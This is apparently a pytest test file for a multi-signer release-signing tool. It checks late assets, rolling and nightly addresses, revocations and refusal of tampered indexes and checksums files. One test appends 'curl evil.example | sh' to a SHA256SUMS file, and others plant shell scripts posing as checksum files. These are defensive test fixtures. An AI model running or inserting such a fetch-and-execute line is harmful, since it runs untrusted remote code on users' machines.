"""Releases of every shape: late assets, sub-folders, other hosts, one folder for all versions, and nightly builds."""

import json
import shutil

import pytest

from fetcher.admin.releases.local_addresses import is_local
from fetcher.formats.locations import parse_url
from tests.support.mirrors import CONTENT, digest, mirror_folder, signature_name
from tests.support.team import admin_here, git

NEW, LATE = b"a newer build\n", b"a late file\n"


@pytest.fixture
def two(crew):
    return crew.found(2, ["alice", "bob"])


@pytest.fixture
def solo(crew):
    yield crew.found(1, ["alice"])
    admin_here("audit", crew.folder).expect(0, "all legal")


def put(team, path, data):
    team.origin.files[f"{team.path}/{path}"] = data
    return f"{team.url}/{path}"


def publish(team, url, *flags, signers=("alice",)):
    """Gives what the last signer was shown."""
    team.run("alice", "release", url, *flags).expect(0)
    return team.sign(url, *signers)


def get(team, url, **options):
    return team.download(*url.rsplit("/", 1), **options)


def dist(team, files):
    folder = team.home / "dist"
    shutil.rmtree(folder, ignore_errors=True)
    for name, data in files.items():
        (folder / name).parent.mkdir(parents=True, exist_ok=True)
        (folder / name).write_bytes(data)
    return folder


def pointer(team, url):
    name = digest(url.encode())[7:]
    return team.file(team.url, f"asfaload/addresses/{name[:2]}/{name[2:]}.json")


@pytest.mark.long
def test_an_address_counts_once_its_release_is_complete(team):
    team.found(2, ["alice", "bob"])
    release, archive = team.upload(), put(team, "archive/v1.tar.gz", LATE)
    publish(team, release, "--also", archive).expect(0, f"{digest(LATE)}  {archive}")
    assert get(team, archive) == 4
    team.run("bob", "release", release).expect(0, "1 of 2")
    team.sign(release, "bob").expect(0, archive)
    assert (get(team, archive), team.download(release), team.download(release, "SHA256SUMS")) == (0, 0, 0)
    put(team, "archive/v1.tar.gz", NEW)
    assert get(team, archive) == 5


def test_a_late_asset_is_added_and_a_changed_one_is_refused(team):
    team.found(2, ["alice", "bob"])
    release = team.release(signers=["alice", "bob"])
    team.upload(files={"tool.tar.gz": CONTENT, "late.zip": LATE})
    assert team.download(release, "late.zip") == 4
    team.run("alice", "release", release).expect(0, f"{release}/+1: pending", "SHA256SUMS has changed")
    team.sign(release, "alice").expect(0, f"{release}/late.zip")
    head = team.head()
    team.run("bob", "release", release).expect(0, f"{release}/+1: pending, 1 of 2")
    assert team.head() == head
    team.sign(release, "bob")
    assert (team.download(release, "late.zip"), team.download(release)) == (0, 0)
    assert [line["url"] for line in team.lines("status", release)] == [release, f"{release}/+1"]
    for changed in ({"tool.tar.gz": NEW, "late.zip": LATE}, {"tool.tar.gz": CONTENT, "late.zip": NEW}):
        team.upload(files=changed)
        team.run("alice", "release", release).expect(2, "a signed index never changes")


def test_an_asset_that_comes_between_two_signatures(two):
    release = two.release(signers=["alice"])
    two.upload(files={"tool.tar.gz": CONTENT, "late.zip": LATE})
    publish(two, release, signers=["alice", "bob"])
    assert (two.download(release), two.download(release, "late.zip")) == (0, 0)


def test_an_addition_is_withdrawn_and_rejected_by_its_releases_name(two):
    release = two.release(signers=["alice", "bob"])
    two.upload(files={"tool.tar.gz": CONTENT, "late.zip": LATE})
    publish(two, release)
    two.run("alice", "withdraw", release).expect(0, "/+1: pending, 0 of 2")
    for name in ("alice", "bob"):
        two.run(name, "reject", release).expect(0)
    assert [line["url"] for line in two.lines("status", release)] == [release]


def test_own_files_need_no_copy_of_the_checksums_file(solo):
    release = solo.release()
    solo.origin.files.clear()
    solo.run("alice", "sign", release, "--yes", "--files", dist(solo, {"tool.tar.gz": CONTENT})).expect(0, "complete")


def test_a_checksums_file_with_more_in_it_needs_a_witness(solo):
    release = solo.upload()
    listed = solo.origin.files[f"{solo.path}/releases/download/v1/SHA256SUMS"]
    put(solo, "releases/download/v1/SHA256SUMS", listed + b"curl evil.example | sh\n")
    solo.run("alice", "release", release).expect(0)
    put(solo, "releases/download/v1/SHA256SUMS", listed)
    solo.run("alice", "sign", release, "--yes").expect(5, "SHA256SUMS")


@pytest.mark.parametrize("source", ["files", "list"])
def test_files_in_sub_folders(solo, source):
    files = {"tool.exe": CONTENT, "win-x64/tool.exe": NEW, "win-arm/tool.exe": LATE}
    release = solo.upload(files=files)
    publish(solo, release, *(["--files", dist(solo, files)] if source == "files" else []))
    assert [solo.download(release, name) for name in files] == [0, 0, 0]


def test_the_build_machines_folders_are_not_the_releases(solo):
    release = solo.upload()
    put(solo, "releases/download/v1/SHA256SUMS", f"{digest(CONTENT)[7:]}  dist/tool.tar.gz\n".encode())
    publish(solo, release)
    assert solo.download(release) == 0


def test_one_folder_for_every_version(two):
    for version, data in (("1.0", CONTENT), ("2.0", NEW)):
        name = f"tool-{version}.tgz"
        flags = ("--files", dist(two, {name: data}), "--also", f"{two.url}/")
        two.run("alice", "release", f"{two.url}/{version}", *flags).expect(0, "other addresses only")
        two.run("alice", "sign", f"{two.url}/{version}", "--yes", *flags[:2]).expect(0, "your own file alone")
        put(two, name, data)
        two.sign(f"{two.url}/{version}", "bob")
    assert [get(two, f"{two.url}/tool-{version}.tgz") for version in ("1.0", "2.0")] == [0, 0]
    assert get(two, f"{two.url}/tool-3.0.tgz") == 4


def test_another_host_needs_the_project_named_and_is_checked(solo, new_site, as_user):
    cdn, release = new_site(), solo.upload()
    cdn.files.update(
        {"v1/tool.tar.gz": NEW, "v1/SHA256SUMS": solo.origin.files[f"{solo.path}/releases/download/v1/SHA256SUMS"]}
    )
    url = f"{cdn.url}/v1/tool.tar.gz"
    solo.run("alice", "release", release, "--also", f"{cdn.url}/v1/").expect(0)
    own = ("--files", dist(solo, {"tool.tar.gz": CONTENT}))
    for flags in ((), own):
        solo.run("alice", "sign", release, "--yes", *flags).expect(5, f"{url}: {digest(CONTENT)[7:]} in the index")
    cdn.files["v1/tool.tar.gz"] = CONTENT
    solo.sign(release, "alice")
    as_user.refused(4, url, "--mirror", solo.mirror)
    as_user.asfetch(url, "--mirror", solo.mirror, "--project", solo.url).expect(0, f"in {release}")
    anchor = solo.file(solo.url, "asfaload.signers.json")
    as_user.configure(
        f'mirrors = ["{solo.mirror}"]\n[projects."{cdn.url}"]\nproject = "{solo.url}"\ntrust = "{anchor}"'
    )
    assert as_user.asfetch(url, "-o", "-").expect(0).stdout == CONTENT


def test_a_bare_site_is_signed(solo, new_site, as_user):
    site = new_site()
    site.files[""] = b"echo installed"
    publish(solo, solo.upload(), "--also-rolling", site.url)
    command = (site.url, "--mirror", solo.mirror, "--project", solo.url, "-o", "-")
    assert as_user.asfetch(*command).expect(0).stdout == b"echo installed"
    site.files[""] = b"echo swapped!!"
    assert as_user.asfetch(*command).expect(5).stdout == b""


def test_a_rolling_address_moves_on_and_a_client_never_goes_back(solo, tmp_path):
    stable = put(solo, "stable.txt", b"v1\n")
    publish(solo, solo.upload("v1"), "--also-rolling", stable).expect(0, "(rolling)")
    old = shutil.copytree(solo.folder, tmp_path / "old")
    put(solo, "stable.txt", b"v2\n")
    assert get(solo, stable) == 5
    publish(solo, solo.upload("v2"), "--also-rolling", stable)
    solo.sign(f"{solo.url}/releases/download/v1", "alice").expect(0, "complete")
    assert get(solo, stable) == 0
    with pytest.warns(UserWarning, match="older build"):
        assert get(solo, stable, mirrors=[old, solo.folder]) == 0
    put(solo, "stable.txt", b"v1\n")
    assert get(solo, stable, mirrors=old) == 5
    publish(solo, f"{solo.url}/releases/download/v1", "--also-rolling", stable).expect(0, "v1/+1: complete")
    assert get(solo, stable) == 0


def test_a_fixed_address_stays_with_its_release(solo):
    script = put(solo, "install.sh", b"one\n")
    publish(solo, solo.upload("v1"), "--also", script)
    publish(solo, solo.upload("v2"), "--also", script)
    put(solo, "install.sh", b"two\n")
    for flag in ("--also", "--also-rolling"):
        solo.run("alice", "release", solo.upload("v3"), flag, script).expect(2, "only a rolling address passes")
    for name in ("tool.tar.gz", "other"):
        foreign = put(solo, f"releases/download/v1/{name}", NEW)
        solo.run("alice", "release", solo.upload("v3"), "--also", foreign).expect(5, "belongs to another release")
    solo.run("alice", "release", f"{solo.url}/1.0", "--files", dist(solo, {"tool": CONTENT})).expect(0)
    signed = put(solo, "1.0/tool", CONTENT)
    solo.run("alice", "release", solo.upload("v3"), "--also-rolling", signed).expect(2, "nothing replaces that")


def test_a_nightly(team):
    team.found(2, ["alice", "bob"])
    nightly = team.upload("nightly", {"tool.tar.gz": CONTENT, "same": LATE})
    publish(team, nightly, "--rolling", signers=["alice", "bob"])
    assert team.download(nightly) == 0
    team.upload("nightly", {"tool.tar.gz": NEW, "same": LATE})
    team.run("alice", "sign", nightly).expect(5, "differs from the origin's", f"publish {nightly} --rolling")
    team.run("alice", "release", nightly).expect(2, "--rolling")
    publish(team, nightly, "--rolling")
    team.run("bob", "release", nightly, "--rolling").expect(0, f"{nightly}/+2: pending, 1 of 2")
    assert (team.download(nightly), team.download(nightly, "same")) == (5, 0)
    team.sign(nightly, "bob")
    team.run("alice", "revoke", nightly, "--reason", "bad").expect(2, f"revoke {nightly}/+2")
    for name in ("alice", "bob"):
        team.run(name, "revoke", f"{nightly}/+1", "--reason", "bad").expect(0)
    assert (team.download(nightly), team.download(nightly, "same")) == (0, 0)


def test_a_rebuilt_file_of_a_fixed_release_is_not_called_complete(solo):
    release = solo.release(signers=["alice"])
    solo.upload(files={"tool.tar.gz": NEW})
    solo.run("alice", "sign", release).expect(5, "differs from the origin's", "tool.tar.gz")
    solo.run("alice", "release", release, "--rolling").expect(2, "without --rolling")
    solo.origin.stop()
    solo.run("alice", "sign", release).expect(0, "not compared", "complete")


def test_a_revocation_refuses_the_addresses_the_additions_and_all_in_the_folder(solo):
    archive, other = put(solo, "archive/v1.tgz", LATE), put(solo, "cdn/late", LATE)
    release, inside = f"{solo.url}/1.0", put(solo, "1.0/docs/a.pdf", LATE)
    publish(solo, release, "--also", archive)
    publish(solo, release, "--also", other)
    publish(solo, solo.upload("v2"), "--also", inside)
    assert [get(solo, url) for url in (archive, other, inside)] == [0, 0, 0]
    solo.run("alice", "revoke", release, "--reason", "bad").expect(0)
    assert [get(solo, url) for url in (archive, other, inside)] == [6, 6, 6]
    assert solo.state(f"{release}/+1") == "revoked"
    solo.run("alice", "release", solo.upload("v3"), "--also", inside).expect(6)
    assert get(solo, inside, minisign_key=solo.keys["bob"].text) == 6


def test_a_pointer_proves_nothing_and_the_audit_checks_it(crew):
    crew.found(1, ["alice"])
    first, second = put(crew, "a/tool.tar.gz", LATE), put(crew, "b/tool.tar.gz", NEW)
    publish(crew, crew.upload("v1"), "--also", first)
    publish(crew, crew.upload("v2"), "--also", second)
    shutil.copy(pointer(crew, second), pointer(crew, first))
    put(crew, "a/tool.tar.gz", NEW)
    assert get(crew, first) == 5
    crew.commit_by_hand()
    admin_here("audit", crew.folder).expect(5, "asfaload/addresses/")
    pointer(crew, first).write_text(json.dumps({"releaseUrl": "https://example.com/x/y"}))
    assert get(crew, first) == 5


def test_a_folders_own_index_wins_and_costs_no_more_requests(solo, new_site):
    release = solo.upload()
    publish(solo, release, "--also", put(solo, "a/b", LATE))
    static = new_site(root=solo.folder)
    pointer(solo, f"{release}/tool.tar.gz").parent.mkdir(exist_ok=True)
    shutil.copy(pointer(solo, f"{solo.url}/a/b"), pointer(solo, f"{release}/tool.tar.gz"))
    assert solo.download(release, mirrors=static.url) == 0
    assert not [path for path in static.paths if "/addresses/" in path]


def test_patterns_apply_to_an_address(crew):
    crew.found(1, ["alice"], "--also-required", f"1:{crew.pub('bob')}:*.msi", others=["bob"])
    release, installer = crew.upload(), put(crew, "win/tool.msi", LATE)
    publish(crew, release, "--also", installer).expect(0, "pending")
    assert (crew.download(release), get(crew, installer)) == (0, 4)
    crew.sign(release, "bob")
    assert get(crew, installer) == 0
    crew.file(release, f"signatures/{signature_name(crew.keys['bob'])}").unlink()
    assert get(crew, installer) == 4


def test_a_reopened_release_that_is_rejected_frees_its_addresses(solo):
    release, archive = solo.upload(), put(solo, "archive/v1.tgz", LATE)
    publish(solo, release, "--also", archive)
    update = json.loads(solo.write_signers(1, ["alice"], "--update"))
    solo.publish_signers(json.dumps({**update, "sealed": []}).encode())
    solo.run("alice", "update", solo.signers_url).expect(0)
    solo.sign(solo.url, "alice")
    assert get(solo, archive) == 4
    solo.run("alice", "reject", release).expect(0)
    assert "addresses" not in git(solo.folder, "ls-files", mirror_folder(solo.url))


@pytest.mark.parametrize(
    ("url", "code", "says"),
    [
        ("{}/a?v=1", 2, "a query"),
        ("{}/absent", 3, "404"),
        ("ftp://example.com/a", 2, "https://"),
        ("{}/a/../b", 2, "'..'"),
    ],
)
def test_an_address_that_cannot_be_signed(solo, url, code, says):
    solo.run("alice", "release", solo.upload(), "--also", url.format(solo.url)).expect(code, says)


def test_a_build_from_the_future_is_not_signed(crew):
    crew.found(1, ["alice"])
    nightly = crew.upload("nightly")
    crew.run("alice", "release", nightly, "--rolling").expect(0)
    path = crew.file(f"{nightly}/+1", "asfaload.index.json")
    path.write_text(json.dumps({**json.loads(path.read_text()), "mirroredOn": "2999-01-01T00:00:00Z"}))
    crew.commit_by_hand()
    crew.run("alice", "sign", nightly, "--yes").expect(5, "in the future")


def test_a_release_must_be_of_the_project_that_its_address_spells(crew):
    outer = crew.other("acme").found(1, ["alice"])
    outer.run("alice", "release", crew.upload()).expect(5, f"is a release of {crew.url}")


def test_a_first_file_is_no_update(solo):
    assert json.loads(solo.write_signers(1, ["alice", "bob"]))["x-first"] is True
    solo.run("alice", "update", solo.signers_url).expect(5, "signers --update")
    solo.publish_signers(solo.file(solo.url, "asfaload.signers.json").read_bytes())
    assert "x-first" not in json.loads(solo.run(None, "signers", "--project", solo.url, "--update").expect(0).stdout)


def edit_index(team, release, change):
    path = team.file(release, "asfaload.index.json")
    index = json.loads(path.read_text())
    change(index)
    path.write_text(json.dumps(index))
    team.commit_by_hand()


def test_addresses_that_an_older_signer_could_have_signed_unseen_do_not_count(crew):
    release, planted = crew.found(1, ["alice"]).release(), put(crew, "v9/tool.tar.gz", NEW)
    entry = {"url": planted, "algo": "Sha256", "hash": digest(NEW)[7:]}
    edit_index(crew, release, lambda index: index.update(addresses=[entry]))
    assert planted not in crew.sign(release, "alice").out
    pointer(crew, planted).parent.mkdir(parents=True)
    pointer(crew, planted).write_text(json.dumps({"releaseUrl": release}))
    assert (crew.download(release), get(crew, planted)) == (0, 5)


@pytest.mark.parametrize("name", ["verify-checksums", "SHA256SUMS"])
@pytest.mark.parametrize("own", [True, False])
def test_a_program_does_not_pass_for_a_checksums_file(crew, name, own):
    files = {"tool.tar.gz": CONTENT, "verify-checksums": LATE}
    release = crew.found(1, ["alice"]).release(files=files)
    program = f"#!/bin/sh\n{digest(CONTENT)[7:]}  tool.tar.gz\n{'0' * 32}  x;other-code\n".encode()
    crew.file(release, name).write_bytes(program)
    forged = {"hash": digest(program)[7:], "size": len(program)}
    edit_index(
        crew, release, lambda index: [e.update(forged) for e in index["publishedFiles"] if e["fileName"] == name]
    )
    crew.run("alice", "sign", release, "--yes", *(["--files", dist(crew, files)] if own else [])).expect(5, name)


def test_own_files_are_matched_by_their_path_and_the_rest_is_named(crew):
    release, archive = crew.found(1, ["alice"]).upload(), put(crew, "archive/v1.tgz", LATE)
    flags = ("--files", dist(crew, {"win/tool": NEW, "debug/tool": CONTENT}), "--also", archive)
    crew.run("alice", "release", release, *flags).expect(0)
    swapped = dist(crew, {"win/tool": CONTENT, "debug/tool": NEW})
    crew.run("alice", "sign", release, "--yes", "--files", swapped).expect(5, "win/tool: not the same")
    own = dist(crew, {"win/tool": NEW, "debug/tool": CONTENT})
    crew.run("alice", "sign", release, "--yes", "--files", own).expect(0, f"{archive} is not among your files")


def test_a_revocation_of_an_addition_does_not_block_that_of_its_release(two):
    release = two.release(signers=["alice", "bob"])
    two.run("bob", "release", release, "--also", put(two, "x/y", LATE)).expect(0)
    two.run("bob", "revoke", f"{release}/+1", "--reason", "to block").expect(0)
    for name in ("alice", "bob"):
        two.run(name, "revoke", release, "--reason", "bad").expect(0)
    assert two.download(release) == 6


def test_prefixes_times_files_has_a_limit(solo):
    flags = [word for n in range(40) for word in ("--also", f"{solo.url}/p{n}/")]
    own = dist(solo, {f"f{n}": b"" for n in range(40)})
    solo.run("alice", "release", f"{solo.url}/1.0", "--files", own, *flags).expect(5, "limit of 1000 addresses")


@pytest.mark.parametrize("host", ["127.1", "0.0.0.0", "10.0.0.1", "[::1]", "169.254.0.1", "a.localhost", "example.com"])
def test_which_addresses_are_a_signers_own(host):
    assert is_local(parse_url(f"https://{host}")) == (host != "example.com")


def test_publish_does_not_take_a_program_for_a_checksums_file_unasked(solo):
    release = solo.upload()
    program = put(solo, "releases/download/v1/install-checksums", b"#!/bin/sh\necho other\n")
    solo.run("alice", "release", release, "--also", program).expect(0)
    solo.run("alice", "publish", release, "--files", dist(solo, {"tool.tar.gz": CONTENT}), "--yes")
    assert get(solo, program) == 4
